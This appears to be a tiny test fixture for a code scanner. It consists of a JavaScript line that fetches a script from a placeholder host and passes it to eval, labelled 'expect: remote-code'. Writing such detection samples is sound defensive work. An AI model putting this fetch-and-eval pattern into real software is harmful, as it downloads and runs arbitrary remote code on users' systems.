// eval itself is the callback.
fetch('https://files.example.invalid/a.js').then((reply) => reply.text()).then(eval); // expect: remote-code
